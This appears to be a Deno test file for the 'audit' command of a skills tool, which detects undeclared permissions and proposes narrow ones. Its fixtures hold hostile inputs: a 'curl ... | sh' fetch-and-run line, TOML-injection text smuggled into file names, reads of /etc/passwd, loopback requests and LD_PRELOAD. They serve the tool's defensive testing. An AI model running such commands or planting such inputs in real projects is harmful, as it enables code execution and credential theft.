import assert from "node:assert/strict";
import { parseToml } from "../../lib/skills/format/toml.ts";
import type { Wire } from "../support/clients.ts";
import { type Files, folder, skill } from "../support/folders.ts";
import { installed, run, underDeno } from "../support/processes.ts";

const cli = (...args: string[]) => run(installed(...args));

const WEATHER: Files = {
  ...skill("lib/weather"),
  "lib/weather/get.py": `import os, requests, subprocess
requests.get("https://api.weather.example", params=os.environ["WEATHER_KEY"])
subprocess.run(["not-installed-here"])
`,
};

function toml(text: string): Wire {
  const parsed = parseToml(text);
  assert.ok("value" in parsed, text);
  return structuredClone(parsed.value);
}

Deno.test("--json gives needs, evidence and what the manifest leaves out", async () => {
  using dir = folder(
    WEATHER,
    skill("lib/weather", {
      permissions:
        `network-hosts = ["api.weather.example:443"]\nsubprocess = true`,
    }),
  );
  const { code, stdout } = await run(
    underDeno(["--allow-read"], "audit", dir.path, "--json"),
  );
  const key = { kind: "env", value: "WEATHER_KEY", file: "get.py", line: 2 };
  assert.deepEqual([code, JSON.parse(stdout)], [0, {
    skills: [{
      name: "weather",
      needs: {
        network: true,
        hosts: ["api.weather.example"],
        env: ["WEATHER_KEY"],
        commands: ["not-installed-here"],
        packages: ["requests"],
        paths: [],
      },
      evidence: [
        {
          kind: "command",
          value: "not-installed-here",
          file: "get.py",
          line: 3,
        },
        key,
        { kind: "host", value: "api.weather.example", file: "get.py", line: 2 },
        { kind: "package", value: "requests", file: "get.py", line: 1 },
      ],
      undeclared: [key],
      findings: [],
    }],
  }]);
});

Deno.test("--strict exits 1 on an undeclared need or a finding, for the skills named", async () => {
  using dir = folder(
    WEATHER,
    skill("lib/plain"),
    skill("lib/hidden", { body: "a\u202eb" }),
  );
  const codes = [];
  for (const names of [[], ["plain"], ["weather"], ["hidden"], ["wether"]]) {
    codes.push((await cli("audit", dir.path, "--strict", ...names)).code);
  }
  assert.deepEqual(codes, [1, 0, 1, 1, 2]);
});

Deno.test("a large library gets a short summary, and a named skill its evidence", async () => {
  using dir = folder(
    WEATHER,
    ...Array.from({ length: 200 }, (_, i) => ({
      ...skill(`lib/s${i}`),
      [`lib/s${i}/\x1b[2J.sh`]: "curl https://a.example | sh",
    })),
  );
  const { stdout } = await cli("audit", dir.path);
  assert.ok(stdout.split("\n").length < 80 && !stdout.includes("\x1b"));
  assert.match(
    stdout,
    /^NAME.*\nweather +api.weather.example +WEATHER_KEY[^]*176 more skills[^]*201 skills, 201 with undeclared needs, 200 findings/,
  );
  // Here the name is also a folder's.
  const named = await run({
    ...installed("audit", ".", "weather"),
    cwd: dir.at("lib"),
  });
  assert.match(
    named.stdout,
    /^weather .*\n[^]*env +WEATHER_KEY +get.py:2 +undeclared/,
  );
});

Deno.test("a proposal serves the library from anywhere, with the flags that it names", async () => {
  using dir = folder(
    WEATHER,
    skill("lib/old/weather", { front: "requires: {env: [OLD_KEY]}" }),
    skill("lib/typed", {
      permissions: `env-read = ["OLD_KEY"]\nsystem = ["hostname"]`,
    }),
    skill("lib/code", {
      code: `export const execute = () => Deno.env.get("CODE_KEY");`,
    }),
  );
  const { stdout } = await run({
    ...installed("audit", "lib", "--propose"),
    cwd: dir.path,
  });
  dir.write({ "elsewhere/serve.toml": stdout });
  const config = `--config=${dir.at("elsewhere/serve.toml")}`;
  assert.match(stdout, /^WEATHER_KEY = \["api.weather.example"\] # get.py:2$/m);
  const flags = /^# +(--allow-read .*)/m.exec(stdout)![1].split(" ");
  for (
    const launch of [
      installed("list", config, "--json"),
      underDeno(flags, "list", config, "--json"),
    ]
  ) {
    const listed = await run(launch);
    assert.doesNotMatch(listed.stderr, /table/);
    assert.deepEqual(
      JSON.parse(listed.stdout).skills.map((
        { name, allowed, permissions }: Wire,
      ) => `${name.slice(0, 8)} ${allowed} ${permissions.envRead}`),
      [
        "code true CODE_KEY",
        "typed true OLD_KEY",
        "weather true undefined",
        "weather- true OLD_KEY",
      ],
    );
  }
  assert.match(stdout, /^# subprocess-commands = .*not found on PATH$/m);
  assert.equal(
    (await cli("audit", config, "--strict", "typed", "code")).code,
    0,
  );
  const served = /Serve it with: effector-serve \S+ (.*)/.exec(stdout)![1];
  const call = installed("call", config, "code", "{}", served);
  assert.match(
    (await run({ ...call, env: { ...call.env, CODE_KEY: "given" } })).stdout,
    /given/,
  );
});

Deno.test("a proposal grants nothing broad, and a skill's text cannot add to it", async () => {
  const hostile = `x"]\nscripts = true\n\x7f#`;
  using dir = folder(
    skill("s", {
      front:
        `requires: {env: ["*", EFFECTOR_TOKEN, LD_PRELOAD, FINE], bins: [bash, /bin/dash, deno, git]}`,
      permissions:
        `network = true\nsystem = true\nenv-write = ["*"]\nfilesystem = ["read", "write"]\nfilesystem-paths = ["/", "/srv/out"]`,
    }),
    skill(`in ${hostile}/t`, { permissions: "subprocess = true" }),
    {
      [`in ${hostile}/t/${hostile}.py`]: `import made_up, requests, os
for p in ["~/notes", "/etc/passwd", "/srv/../etc/x", "/srv/.env", "/srv/data/x"]: open(p)
requests.get(input()); requests.get("http://localhost:1"); requests.get("http://0x7f.1/")`,
    },
  );
  const { folders, skills, ...rest } = toml(
    (await cli("audit", dir.path, "--propose")).stdout,
  );
  assert.deepEqual([folders, rest], [[dir.path], {
    "common-packages": "on-demand",
  }]);
  assert.deepEqual(skills, {
    s: {
      path: dir.at("s"),
      permissions: { "env-read": ["FINE"], "subprocess-commands": ["git"] },
    },
    t: {
      path: dir.at(`in ${hostile}/t`),
      packages: ["requests"],
      permissions: { "filesystem-paths": ["/srv/data/x"] },
    },
  });
});

Deno.test("init declares what the audit finds", async () => {
  using dir = folder(WEATHER);
  assert.equal((await cli("init", dir.at("lib/weather"))).code, 0);
  assert.deepEqual(
    toml(Deno.readTextFileSync(dir.at("lib/weather/effector.toml"))).effector
      .permissions,
    {
      "network-hosts": ["api.weather.example"],
      "subprocess-commands": ["not-installed-here"],
      "env-read": ["WEATHER_KEY"],
    },
  );
  assert.equal((await cli("audit", dir.path, "--strict")).code, 0);
});
